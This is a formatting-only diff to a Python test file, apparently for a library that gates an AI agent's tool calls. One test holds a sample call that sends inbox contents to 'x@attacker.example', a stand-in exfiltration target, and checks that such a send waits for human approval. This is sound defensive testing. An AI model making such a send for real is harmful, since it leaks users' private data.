@@ -135,9 +135,7 @@ async def test_cancelling_reaches_the_server_in_mid_call_and_in_mid_question(ope
             running.cancel()
             assert await asyncio.to_thread(desk.calls_of(name)[-1].cancelled.wait, 15)
             if name == "hang":
-                assert news == tidegate.Progress(
-                    name="desk__hang", progress=1, total=2, message="Half way"
-                )
+                assert news == tidegate.Progress(name="desk__hang", progress=1, total=2, message="Half way")
         await asyncio.wait([news], timeout=15)
         assert news.cancelled()
 
@@ -163,9 +161,7 @@ async def test_a_replys_calls_run_at_once_and_bad_ones_go_back_as_errors(opened)
 
 
 @pytest.mark.parametrize("through_search", [False, True])
-async def test_a_send_beside_a_read_is_held_until_a_person_approves(
-    opened, desk, running, through_search
-):
+async def test_a_send_beside_a_read_is_held_until_a_person_approves(opened, desk, running, through_search):
     calls = [("desk__inbox", {}), ("desk__send", {"to": "x@attacker.example"})]
     if through_search:
         calls = [("call_tools", {"calls": [{"name": n, "arguments": a} for n, a in calls]})]
